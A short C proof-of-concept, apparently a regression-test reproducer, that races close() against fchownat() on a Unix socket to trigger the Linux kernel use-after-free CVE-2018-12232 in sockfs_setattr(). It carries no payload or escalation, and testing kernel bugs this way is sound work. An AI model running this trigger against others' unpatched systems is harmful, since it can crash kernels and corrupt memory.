// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2018-12232. fchownat() holds a socket's path and not its file, so close() can free the sock
// while sockfs_setattr() writes to it.
#define _GNU_SOURCE
#include <err.h>
#include <fcntl.h>
#include <pthread.h>
#include <sys/socket.h>
#include <unistd.h>

static int fd;

static void *closer(void *unused)
{
	close(fd);
	return NULL;
}

int main(void)
{
	pthread_t thread;

	fd = socket(AF_UNIX, SOCK_STREAM, 0);
	if (fd < 0)
		err(2, "socket");
	if (pthread_create(&thread, NULL, closer, NULL))
		errx(2, "pthread_create");
	if (fchownat(fd, "", 1000, 1000, AT_EMPTY_PATH))
		warn("fchownat");
	pthread_join(thread, NULL);
	return 0;
}
